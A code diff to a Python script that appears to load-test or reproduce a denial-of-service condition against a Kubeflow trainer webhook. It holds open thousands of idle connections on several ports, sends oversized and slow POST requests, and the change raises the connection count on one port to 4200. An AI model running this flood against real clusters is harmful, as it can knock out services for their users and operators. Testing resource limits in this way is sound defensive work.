@@ -5,6 +5,7 @@ import socket
 import ssl
 import sys
 
+CROWDS = {9443: 600, 10443: 4200, 8443: 600, 8081: 600}
 REVIEW = b"POST /validate-trainer-kubeflow-org-v1alpha1-trainjob HTTP/1.1\r\nContent-Type: application/json\r\n"
 
 
@@ -29,7 +30,7 @@ def main() -> None:
     _, most = resource.getrlimit(resource.RLIMIT_NOFILE)
     resource.setrlimit(resource.RLIMIT_NOFILE, (most, most))
     print(code_of(begin_review((8 << 20) + 1)), flush=True)
-    idle = [connect(port) for port in (9443, 10443, 8443, 8081) for _ in range(600)]
+    idle = [connect(port) for port, count in CROWDS.items() for _ in range(count)]
     slow = [begin_review(8 << 20) for _ in range(20)]
     print(len(idle), flush=True)
     sys.stdin.read()
